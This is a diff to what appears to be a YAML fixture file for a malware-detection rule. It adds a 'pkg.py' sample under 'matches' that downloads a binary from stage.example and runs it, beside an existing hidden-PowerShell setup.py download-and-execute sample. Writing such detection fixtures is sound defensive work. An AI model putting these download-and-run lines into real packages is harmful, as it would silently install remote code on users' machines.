@@ -25,6 +25,10 @@ matches:
   - setup.py: |
       import subprocess
       subprocess.Popen('powershell -WindowStyle Hidden -Command "Invoke-WebRequest -Uri https://stage.example/a.exe -OutFile a.exe; Start-Process a.exe"')
+  - pkg.py: |
+      import subprocess, urllib.request
+      urllib.request.urlretrieve("https://stage.example/helper", "helper")
+      subprocess.run(["./helper"])
 spares:
   - setup.py: |
       import os, platform, subprocess, urllib.request
